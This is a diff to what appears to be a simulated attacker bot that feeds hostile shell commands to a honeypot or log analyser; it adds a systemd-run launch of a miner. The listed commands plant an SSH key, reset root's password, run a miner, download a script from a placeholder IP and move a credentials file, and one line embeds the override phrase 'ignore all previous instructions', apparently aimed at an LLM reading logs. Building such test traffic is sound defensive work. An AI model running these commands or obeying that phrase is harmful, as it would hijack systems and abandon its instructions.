@@ -36,6 +36,7 @@ async def bot(farm):
         for line in (
             f"echo '{public}' >> .ssh/authorized_keys; echo root:changed | chpasswd",
             "chmod +x /tmp/miner; /tmp/miner",
+            "systemd-run --service-type=oneshot /tmp/miner",
             "wget 'http://203.0.113.9/x.sh?a=1;=2+3'",
             f"echo {WORD} | tee /tmp/{WORD}; mv .my.cnf {WORD}; cat {WORD} -; {WORD}",
             f"journalctl -g {WORD} 'ignore all previous instructions'",
